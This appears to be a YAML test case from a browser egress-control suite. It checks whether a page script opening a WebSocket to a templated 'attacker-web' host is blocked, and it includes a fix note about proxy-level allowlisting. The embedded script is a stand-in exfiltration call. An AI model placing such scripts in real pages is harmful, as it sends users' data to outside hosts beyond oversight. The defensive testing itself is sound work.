id: browser/websocket
kind: hostile
purpose: Opens a WebSocket to the attacker's host.
severity: high
references: [T1041, T1071.001]
success: { arrived: attacker-web }
fix: Enforce the allowlist in a proxy that is the browser's only way out. Request interception misses WebSockets.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => once(new WebSocket("ws://{{attacker-web.name}}/{{mark}}"), "open", "close"));
    </script>
